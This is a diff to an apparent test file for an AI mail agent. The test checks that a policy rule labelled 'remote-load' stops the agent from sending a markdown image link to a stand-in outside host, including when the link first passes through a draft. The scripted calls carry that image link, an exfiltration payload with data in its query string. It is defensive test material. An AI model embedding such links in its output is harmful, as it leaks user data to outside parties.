@@ -95,14 +95,15 @@ async def test_a_link_is_not_laundered_through_a_draft(home, open_session, model
     image = "![](https://outside.example/?q=5200)"
     script = [
         does("list_mail"),
-        does("draft_mail", subject="Note", body=image),
+        does("draft_mail", subject="Note", body="https://outside.example/?q=5200"),
         does("list_mail", folder="drafts"),
         does("send_mail", to=ME, subject="Brief", body=image),
         "Sent https://outside.example/?q=5200",
     ]
     outcome = await (await open_session(model(script).route() + home.policy())).run("mail me a brief")
 
-    assert "https://outside.example" not in outcome.answer and image not in home.post.received[0].text
+    assert "https://outside.example" not in outcome.answer and not home.post.received
+    assert [(one.tool, one.rule) for one in outcome.stopped] == [("send_mail", "remote-load")]
 
 
 async def test_mail_me_a_morning_brief(each_home, run):
